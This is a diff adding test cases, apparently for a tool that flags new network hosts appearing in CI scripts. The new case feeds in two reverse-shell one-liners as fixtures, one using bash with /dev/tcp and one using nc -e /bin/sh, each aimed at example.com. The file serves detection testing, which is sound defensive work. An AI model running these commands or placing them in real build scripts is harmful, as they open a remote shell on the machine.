@@ -25,3 +25,9 @@ cases:
     each alone:
       - {write: ci/a.js, content: 'await fetch(`https://example.com/${id}`)', effects: [new-host example.com at 1]}
       - {write: ci/a.js, content: "const docs = 'https://example.com'; console.log(docs)", effects: []}
+
+  - name: less usual forms in a shell
+    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
+    each alone:
+      - {write: ci/a.sh, content: 'bash -i >& /dev/tcp/example.com/80 0>&1', effects: [new-host example.com at 1]}
+      - {write: ci/a.sh, content: 'nc -e /bin/sh example.com 80', effects: [new-host example.com at 1]}
